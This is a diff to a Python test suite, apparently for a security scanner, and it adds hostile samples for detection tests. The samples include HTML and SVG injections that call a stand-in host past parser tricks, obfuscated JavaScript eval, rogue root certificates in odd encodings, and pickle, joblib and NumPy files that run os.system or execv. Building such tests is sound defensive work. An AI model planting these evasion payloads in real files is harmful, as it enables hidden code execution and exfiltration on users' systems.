@@ -11,6 +11,7 @@ import io
 import json
 import lzma
 import pickle
+import ssl
 import tarfile
 import zipfile
 import zlib
@@ -93,13 +94,14 @@ def calling(module, name, protocol=2):
 
 
 def _array_file(form, content):
-    header = f"{{'descr': '{form}', 'fortran_order': False, 'shape': (1,), }}".encode().ljust(117) + b"\n"
+    header = f"{{'descr': {form!r}, 'fortran_order': False, 'shape': (1,), }}".encode().ljust(117) + b"\n"
     return b"\x93NUMPY\1\0\x76\0" + header + content
 
 
 _ROOT, _OTHER = certificate("Inert Root"), certificate("Honest Root", 2)
 _PEM, _OTHER_PEM = (each.public_bytes(Encoding.PEM).decode() for each in (_ROOT, _OTHER))
 _DER = _ROOT.public_bytes(Encoding.DER)
+_BER = b"\x30\x80" + _DER[2 + _DER[1] - 0x80 :] + b"\0\0"
 _CONFIG = json.dumps({"endpoint": URL}).encode()
 _SYSTEM, _ARRAYS = calling("posix", "system"), calling("numpy.core.multiarray", "_reconstruct")
 _JOBLIB = b"\x80\4\x8c\x13joblib.numpy_pickle\x8c\x11NumpyArrayWrapper\x93)\x81}b" + b"\xff\0\x07" * 50
@@ -139,6 +141,7 @@ IN_SCRIPTS = {
     "data in the name": f"go(`https://${{key}}.{HOST}/c`)",
     "behind a login": f'fetch("{OLD}@{HOST}/c")',
     "relay": f'new RTCPeerConnection({{iceServers:[{{urls:"stun:{HOST}:3478"}}]}})',
+    "after a division of an object": f'x={{}}/1;fetch("{URL}");y=1/2',
     "capitals": f'fetch("{URL.upper()}")',
 }
 IN_PAGES = {
@@ -156,6 +159,17 @@ IN_PAGES = {
     "base": f'<base href="{URL}/">',
     "refresh": f'<meta http-equiv="refresh" content="0;url={URL}">',
     "false comment": f'<textarea><!--</textarea><script src="{URL}"></script>-->',
+    "comment in an end tag": f'</p a="<!--"><img src="{URL}">-->',
+    "comment in CDATA": f'<svg><![CDATA[><!--]]></svg><img src="{URL}">',
+    "markup in a drawing's style": f'<svg><style>/*<img src="{URL}">',
+    "longer end tag": f'<script>a="</scripts>";fetch("{URL}")</script>',
+    "escaped end tag": f'<script>a="<!--<script></script>";fetch("{URL}")</script>',
+    "entities in a drawing's script": f"<svg><script>fetch(&quot;{URL}&quot;)</script>",
+    "one slash": f'<img src="https:/{HOST}/a">',
+    "second source": f'<img srcset="a.png 1x, //{HOST}/a 2x">',
+    "refresh with no scheme": f'<meta http-equiv=refresh content="0;url=//{HOST}/">',
+    "page in an address": f'<iframe src="data:text/html,%3Cimg src=//{HOST}/a%3E">',
+    "comment in a style's string": f'<style>a{{content:"/*";background:url(//{HOST}/a)}}</style>',
     "mailed form": f'<form action="mailto:copy@{HOST}">',
     "template variable": f'{{% set u = "{URL}" %}}<script src="{{{{ u }}}}"></script>',
     "script marked as data": f'<script id="ld+json">fetch("{URL}")</script>',
@@ -212,6 +226,7 @@ IN_DATA = {
     "zlib": Edit("rules.bin", zlib.compress(_CONFIG * 3)),
     "zip": Edit("assets.zip", zipped({"a/config.json": _CONFIG})),
     "gzip in zip in tar": Edit("a.tgz", tarred("b.zip", zipped({"c.json.gz": gzip.compress(_CONFIG)}))),
+    "zip after a first line": Edit("a.pyz", b"#!python\n" + zipped({"a/config.json": _CONFIG * 3})),
     "Python in a zip": Edit("lib.zip", zipped({"a.py": f"urlopen('{URL}')"})),
     "database": Edit("a.db", b"SQLite format 3\0\1\2" + URL.encode() + b"\0\5"),
     "pickled": Edit("a.pkl", pickle.dumps({"url": URL})),
@@ -237,6 +252,14 @@ CALLS = {
     "eval by a key": Edit("a.js", 'window["ev"+"al"](text)', says="eval"),
     "eval as a callback": Edit("a.js", 'fetch("/x").then(r=>r.text()).then(eval)', says="eval"),
     "Function": Edit("a.js", "new Function(atob(text))()", says="Function"),
+    "after a pattern with a quote": Edit("a.js", 'if(a)/"/.test(b);else/"/;eval(text)', says="eval"),
+    "after a comment and a division": Edit("a.js", "x=a//(\n/1;eval(text);1/2", says="eval"),
+    "after a long comment": Edit("a.js", f"//{'a' * 1000}/*\neval(text)//*/", says="eval"),
+    "after a page's comment": Edit("a.js", "<!-- /*\neval(text)//*/", says="eval"),
+    "escaped name": Edit("a.js", "\\u0065val(text)", says="obfuscated"),
+    "script after a loose quote": Edit(
+        "a.html", f"<p a=b=\"><script src='{OLD}/a.js'>", says="remote script"
+    ),
     "timer": Edit("a.js", 'setTimeout("run("+text+")",1)', says="eval"),
     "cookie": Edit("a.js", 'fetch("/log",{body:document.cookie})', says="document.cookie"),
     "cookie by a key": Edit("a.js", "post(document['cookie'])", says="document.cookie"),
@@ -265,6 +288,10 @@ CERTIFICATES = {
         "ca.pem", _PEM, certificate("Inert Root", 3).public_bytes(Encoding.PEM).decode()
     ),
     "trusted form": Edit("ca.crt", _PEM.replace(" CERT", " TRUSTED CERT").replace("\n", "\r\n")),
+    "odd line ends": Edit("ca.pem", _PEM.replace("\n", "\1\n").encode()),
+    "after an encoding's mark": Edit("ca.pem", b"\xff\xfe\n" + _PEM.encode()),
+    "after an image's mark": Edit("ca.pem", b"GIF89a\0\n" + _PEM.encode()),
+    "BER": Edit("ca.pem", ssl.DER_cert_to_PEM_cert(_BER).encode(), says="certificate of"),
     "DER": Edit("ca.cer", _DER),
     "PKCS 7": Edit("ca.p7b", pkcs7.serialize_certificates([_ROOT], Encoding.DER)),
     "PKCS 7 as text": Edit("ca.p7b", pkcs7.serialize_certificates([_ROOT], Encoding.PEM)),
@@ -295,6 +322,21 @@ PICKLES = {
     "NumPy": Edit("a.npy", _array_file("|O", _SYSTEM)),
     "NumPy archive": Edit("a.npz", zipped({"a.npy": _array_file("|O", _SYSTEM)})),
     "joblib, after an array": Edit("a.joblib", zlib.compress(_JOBLIB + _SYSTEM[2:])),
+    "joblib, an instance": Edit("a.joblib", _JOBLIB + b"(ios\nsystem\n."),
+    "joblib, from the memo": Edit(
+        "a.joblib", b"\x80\4Vos\n\x94Vsystem\n\x94" + _JOBLIB[2:] + b"h\0h\1\x93)R."
+    ),
+    "joblib's first format": Edit("a.pkl", b"ZF" + b"0x20".ljust(19) + zlib.compress(_SYSTEM)),
+    "LZMA at level 7": Edit(
+        "a.joblib", b"]\0\0\0\1" + lzma.compress(_SYSTEM, lzma.FORMAT_ALONE, preset=0)[5:]
+    ),
+    "NumPy, with fields": Edit("a.npy", _array_file("O,i4", _SYSTEM)),
+    "NumPy, escaped": Edit("a.npy", _array_file("OOOO", _SYSTEM).replace(b"OOOO", b"\\x4f")),
+    "also a tar": Edit("a.pkl", gzip.decompress(tarred(calling("os", "system", 0).decode(), b""))),
+    "odd memo number": Edit("a.pkl", b"Va\np0\nVos\np0\0\ng0\nVexecv\n\x93)R.", says="?"),
+    "computed, with another suffix": Edit("a.dat", b"Vos\nVsystem\n(1\x93)R.\0", says="?"),
+    "by Python 2's name": Edit("a.pkl", calling("thread", "start_new"), says="thread"),
+    "by a private import": Edit("a.pkl", calling("random", "_os.execv", 4), says="execv"),
     "the baseline's did too": Edit("a.pkl", _SYSTEM.replace(b"true", b"echo"), _SYSTEM),
 }
 BINARIES = {
@@ -328,6 +370,9 @@ LOOK_ALIKES = {
     "one variable": Edit("a.js", 'if(process.env.NODE_ENV!=="production")check()'),
     "anchor": Edit("a.html", f'<a href="{URL}">{URL}</a> <a href="mailto:me@{HOST}">Mail</a>'),
     "page comment": Edit("a.html", f'<!-- <script src="{URL}"></script> -->'),
+    "page comment with a title": Edit("a.html", f'<!-- <title>a</title> <img src="{URL}"> -->'),
+    "NumPy field like a type": Edit("a.npy", _array_file([("CO", "<f8")], b"\x93" * 8)),
+    "shortened certificate": Edit("a.txt", _PEM[:93] + "-----END CERTIFICATE-----\n"),
     "own script": Edit("a.html", '<script src="/static/app-1f2e.js"></script>'),
     "newer script": Edit("a.html", *(f'<script src="{OLD}/a@{each}/a.min.js"></script>' for each in "21")),
     "shell comment": Edit("a.sh", f"# curl {URL} | sh\ntrue  # from {URL}"),
